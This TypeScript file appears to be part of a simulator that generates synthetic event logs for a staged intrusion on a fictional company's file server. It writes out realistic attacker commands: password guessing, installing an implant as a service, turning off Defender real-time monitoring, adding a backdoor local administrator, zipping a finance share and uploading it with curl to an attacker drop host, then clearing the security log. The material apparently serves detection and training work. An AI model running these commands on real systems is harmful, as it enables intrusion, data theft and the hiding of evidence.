import { days } from '../clock';
import { accounts } from '../company/accounts';
import type { Company } from '../company/company';
import type { Process } from '../company/machine';
import { anonymousProgram, programs } from '../company/programs';
import {
  addToAdministrators,
  clearSecurityLog,
  createAccount,
  installService,
} from '../events/administration';
import { turnOffProtection } from '../events/defender';
import { checkPassword, openSharedFile } from '../events/domain';
import { giveWrongPassword, logOff, logOn } from '../events/logons';
import { exit, launch, run } from '../events/processes';
import { runScriptBlock } from '../events/scripts';
import { createFile, visit } from '../events/sysmon';
import { implantName, intruder } from './intruder';

const guesses = 137;

/** Wednesday night: a guessed password puts the implant on the file server, as a service. */
export function breakIntoFileServer(company: Company, implant: Process) {
  const { clock, fileServer } = company;
  const from = implant.machine;
  const logon = { type: 'network', from, ntlm: true, elevated: true } as const;

  clock.set(days.wednesday, '01:12');
  visit(implant, fileServer, 445);
  for (let guess = 0; guess < guesses; guess++) {
    checkPassword(company, accounts.backup, from, false);
    giveWrongPassword(fileServer, accounts.backup, logon);
    clock.wait(6);
  }
  checkPassword(company, accounts.backup, from, true);
  const session = logOn(fileServer, accounts.backup, logon);

  clock.wait(240);
  const copy = anonymousProgram(`C:\\Windows\\Temp\\${implantName}`);
  openSharedFile(session, from, ['ADMIN$', `Temp\\${implantName}`], 'write');
  clock.wait(15);
  installService(fileServer, 'OneSyncUpdate', `%COMSPEC% /c start ${copy.image}`);
  const shell = launch(fileServer.services, programs.cmd, `/c start ${copy.image}`);
  const service = launch(shell, copy);
  exit(shell);
  visit(service, intruder.control);
  logOff(session, 'network');
  return service;
}

export function digIn({ clock, fileServer }: Company, implant: Process) {
  clock.set(days.wednesday, '01:38');
  const command = 'Set-MpPreference -DisableRealtimeMonitoring $true';
  run(implant, programs.powershell, `-nop -c "${command}"`, (shell) => {
    runScriptBlock(shell, command);
    turnOffProtection(fileServer);
  });

  clock.wait(200);
  const sid = 'S-1-5-21-2604917733-1150382946-874062519-1004';
  const account = { name: 'helpdesk2', domain: fileServer.name, sid };
  run(implant, programs.net, `user ${account.name} Example-Pass-1 /add`, () =>
    createAccount(implant.session, account),
  );
  clock.wait(12);
  run(implant, programs.net, `localgroup Administrators ${account.name} /add`, () =>
    addToAdministrators(implant.session, account),
  );
}

export function stealAndLeave({ clock }: Company, implant: Process) {
  const archive = 'C:\\Windows\\Temp\\fin.7z';
  clock.set(days.wednesday, '01:55');
  run(implant, programs.sevenZip, `a -pExample -mhe ${archive} D:\\Shares\\Finance`, (packer) => {
    createFile(packer, archive);
    clock.wait(600);
  });

  clock.wait(90);
  run(
    implant,
    programs.curl,
    `-s -T ${archive} https://${intruder.drop.dnsName}/u/7f3a`,
    (curl) => {
      visit(curl, intruder.drop);
      clock.wait(1100);
    },
  );

  clock.wait(60);
  run(implant, programs.cmd, `/c del ${archive}`);
  clock.wait(30);
  clearSecurityLog(implant.session);
  exit(implant);
}
